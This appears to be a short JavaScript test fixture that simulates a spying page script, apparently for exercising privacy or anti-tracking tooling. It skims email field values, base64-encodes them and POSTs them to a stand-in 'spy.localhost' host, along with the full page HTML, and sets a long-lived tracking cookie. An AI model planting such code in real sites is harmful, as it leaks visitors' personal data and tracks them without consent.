const upload = (body) => fetch("//spy.localhost:{port}/echo", { method: "POST", mode: "no-cors", body });
for (const type of ["mousemove", "scroll"]) document.addEventListener(type, () => {});
document.addEventListener("change", ({ target }) => target.type === "email" && upload(btoa(target.value)));
upload(JSON.stringify([document.body.outerHTML, "x,".repeat(50_000)]));
document.cookie = "spy=k2l9x7d8f3a1; max-age=9999999";
